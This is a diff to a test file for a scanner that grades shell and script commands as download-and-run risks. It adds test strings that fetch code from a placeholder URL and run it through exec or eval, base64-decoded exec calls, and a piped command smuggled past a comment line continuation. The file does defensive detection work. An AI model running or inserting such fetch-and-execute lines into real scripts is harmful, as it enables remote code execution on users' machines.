@@ -25,6 +25,10 @@ describe("download and run", () => {
     `eval(await (await fetch("${URL}")).text())`,
     `curl -o /tmp/x ${URL} && chmod +x /tmp/x`,
     `wget ${URL}\nbash i.sh`,
+    `code = requests.get("${URL}").text\nexec(code)`,
+    `code=$(curl ${URL})\neval "$code"`,
+    `# curl a \\\n${PIPED}`,
+    `// ; ${PIPED}`,
   ])("worse in a script than in prose: %#", async (command) => {
     expect(await graded(command)).toEqual(["medium download-and-run"]);
     expect(await graded(command, "run.sh")).toEqual(["high download-and-run"]);
@@ -33,6 +37,7 @@ describe("download and run", () => {
   test.each([
     "echo ZWNobyBoaQ== | base64 -d | sh",
     'eval "$(echo ZWNobyBoaQ== | base64 --decode)"',
+    'exec(__import__("base64").b64decode("cGFzcw=="))',
     'exec(base64.b64decode("cGFzcw=="))',
     'eval(Buffer.from(text, "base64").toString())',
     "powershell -NoProfile -enc ZQBjAGgAbwAgAGgAaQAgAHQAaABlAHIAZQA=",
@@ -48,6 +53,8 @@ describe("download and run", () => {
     `VERSION=$(curl ${URL})`,
     "| curl | bash |",
     "echo aGk= | base64 -d > out",
+    'Function("return this")();var a=atob(b),c=fetch(d)|sh',
+    `curl ${URL} | jq .\n./i.sh`,
     "pattern.exec(await fetch(url))",
   ])("no finding: %s", async (command) => expect(await graded(command, "run.sh")).toEqual([]));
 
